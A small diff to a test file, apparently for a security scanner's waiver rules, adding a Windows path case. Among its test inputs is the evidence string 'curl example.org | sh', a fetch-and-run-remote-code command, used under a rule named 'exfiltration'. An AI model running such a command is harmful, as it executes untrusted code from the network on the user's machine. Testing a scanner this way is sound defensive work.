@@ -37,6 +37,7 @@ test("a waiver covers only its folder, rule, file and text", () => {
   const waived = (folder, change = {}) =>
     applyWaivers([{ ...finding, ...change }], { folder, real: folder }, waivers)[0].waived;
   expect(waived("/x/tools/setup")).toBe("Ours");
+  expect(waived("C:\\Tools\\Setup")).toBe("Ours");
   expect(waived("/x/mytools/setup")).toBeUndefined();
   for (const change of [{ rule: "exfiltration" }, { file: "b.sh" }, { evidence: "curl example.org | sh" }]) {
     expect(waived("/x/tools/setup", change)).toBeUndefined();
